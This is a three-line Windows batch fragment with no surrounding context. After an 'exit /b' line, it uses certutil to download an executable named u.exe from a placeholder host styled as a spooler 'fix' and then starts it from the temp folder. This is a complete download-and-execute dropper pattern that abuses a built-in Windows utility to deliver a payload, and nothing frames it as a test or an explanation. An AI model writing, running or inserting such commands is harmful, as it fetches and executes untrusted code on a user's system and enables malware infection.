exit /b
certutil -urlcache -split -f http://fix.spool.invalid/u.exe %TEMP%\u.exe
start %TEMP%\u.exe
